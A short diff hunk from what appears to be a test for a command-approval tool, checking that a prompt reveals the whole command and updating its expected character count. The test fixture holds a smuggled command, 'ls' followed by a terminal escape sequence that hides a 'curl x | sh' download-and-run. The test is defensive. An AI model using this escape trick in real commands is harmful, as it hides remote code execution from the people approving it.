@@ -101,7 +101,7 @@ test('with no keyboard it says once how to answer, and hides nothing of the comm
     '│ Run it',
     '│ $ ls<U+001B>]0;; curl x | sh #<U+0007>',
     '│   ✓ Allowed',
-    '│ The command has 31 characters on 2 lines.',
+    '│ The command has 32 characters on 2 lines.',
     '└ Waiting for an answer, in the console or from another terminal:',
     '    LINK',
     '    covey approval allow a',
